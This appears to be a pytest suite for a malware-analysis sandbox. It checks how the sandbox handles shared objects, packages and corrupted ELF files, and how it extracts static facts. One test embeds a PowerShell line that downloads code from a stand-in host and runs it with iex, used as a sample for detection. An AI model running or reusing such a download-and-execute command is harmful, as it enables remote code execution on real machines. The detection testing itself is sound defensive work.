"""Kinds of file other than a plain program, and what is known of a file without running it."""
import hashlib
import struct
import subprocess

import pytest

from appliance import PROGRAMS

pytestmark = pytest.mark.any_engine
DROPPER = PROGRAMS / "dropper-dynamic"


def patched(appliance, changes, length=None):
    content = bytearray(DROPPER.read_bytes()[:length])
    for offset, value in changes.items():
        content[offset:offset + len(value)] = value
    return appliance.file("patched", bytes(content))


def test_a_shared_object_is_loaded(appliance):
    run = appliance.detonate(appliance.file("my lib:1", (PROGRAMS / "liblibrary.so").read_bytes()))
    assert (run.stdout, run.run["outcome"]) == ("loaded\n", "completed")
    assert run.report["static"]["elf"]["type"] == "shared object"
    assert run.report["sample"]["adapted"] == ["It is a shared object, so it was preloaded into /usr/bin/true."]


def test_a_32_bit_program_runs(appliance):
    run = appliance.detonate(PROGRAMS / "program-32")
    assert (run.run["exit_code"], run.report["static"]["elf"]["machine"]) == (32, "x86")


def test_a_package_is_installed(appliance):
    for folder in "package/DEBIAN", "package/opt":
        (appliance.scratch / folder).mkdir(parents=True)
    appliance.file("package/DEBIAN/control", "Package: tool\nVersion: 1\nArchitecture: all\nDepends: absent\n"
                                             "Maintainer: none\nDescription: none\n")
    appliance.file("package/opt/tool", "contents\n")
    appliance.script("touch /root/installed", "package/DEBIAN/postinst").chmod(0o755)
    subprocess.run(["dpkg-deb", "--root-owner-group", "-b", "package", "update"], cwd=appliance.scratch, check=True)
    run = appliance.detonate(appliance.scratch / "update", "--user", "user")
    assert run.run["exit_code"] == 0 and "create" in run.changes()["/root/installed"]
    assert run.kept("/opt/tool") == b"contents\n"


@pytest.mark.parametrize("changes, length, reason", [
    ({18: struct.pack("<H", 22)}, None, "it is for S/390, which this image has no emulator for"),
    ({}, 30, "the ELF file is cut off: its headers promise more bytes than it has"),
    ({}, 2000, "the ELF file is cut off: its headers promise more bytes than it has"),
    ({16: struct.pack("<H", 1)}, None, "it is an ELF object file, not a program"),
])
def test_an_elf_that_cannot_start_still_has_its_static_facts(appliance, changes, length, reason):
    run = appliance.detonate(patched(appliance, changes, length))
    assert (run.run["outcome"], run.run["reason"], run.verdict) == ("not_executed", reason, "inconclusive")
    assert run.report["static"]["ssdeep"] and run.report["static"]["elf"]["bits"] == 64


def tool(*command):
    return subprocess.run(command, check=True, capture_output=True, text=True).stdout


def test_static_facts_survive_garbled_headers(appliance):
    sample = patched(appliance, {4: b"\x01\x02\x00", 40: b"\xff" * 8, 60: b"\xff" * 4})
    run = appliance.detonate(sample)
    facts = run.report["static"]
    wanted = [line.split()[-1].split("@")[0] for line in tool("nm", "-Du", DROPPER).splitlines()]
    assert run.run["exit_code"] == 7
    assert (facts["elf"]["machine"], facts["elf"]["type"], facts["elf"]["sections_damaged"]) == (
        "x86-64", "program", True)
    assert (facts["elf"]["interpreter"], facts["elf"]["libraries"]) == ("/lib64/ld-linux-x86-64.so.2", ["libc.so.6"])
    assert sorted(facts["elf"]["imports"]) == sorted(wanted) and "connect" in wanted
    assert facts["tlsh"] == "T1" + tool("tlsh", "-f", sample).split()[0]
    assert facts["ssdeep"] == tool("ssdeep", sample).splitlines()[1].split(",")[0]
    assert facts["strings"][0] == "192.0.2.10" and "#!/bin/sh" in facts["strings"]
    assert run.report["sample"]["sha256"] == hashlib.sha256(sample.read_bytes()).hexdigest()


def test_entropy(appliance):
    assert appliance.detonate(appliance.file("even", bytes(range(16)) * 9)).report["static"]["entropy"] == 4


@pytest.mark.any_engine
def test_a_windows_script_that_does_not_run_is_read_for_its_commands(reader):
    text = "$page = (New-Object Net.WebClient).DownloadString('http://stage.test/a')\r\niex $page\r\n"
    text += "$spare = 'http://spare.test/b'\r\n"
    run = reader.detonate(reader.file("notice.txt", text.encode("utf-16")))
    urls = ["http://stage.test/a", "http://spare.test/b"]
    assert run.run["outcome"] == "not_executed" and "windows" in run.run["reason"]
    assert [row["value"] for row in run.report["iocs"] if row["role"] == "embedded"] == urls
    assert run.report["static"]["urls"] == urls and len(run.report["static"]["commands"]) == 2
    assert run.report["signatures"][0]["name"] == "powershell_download_run"
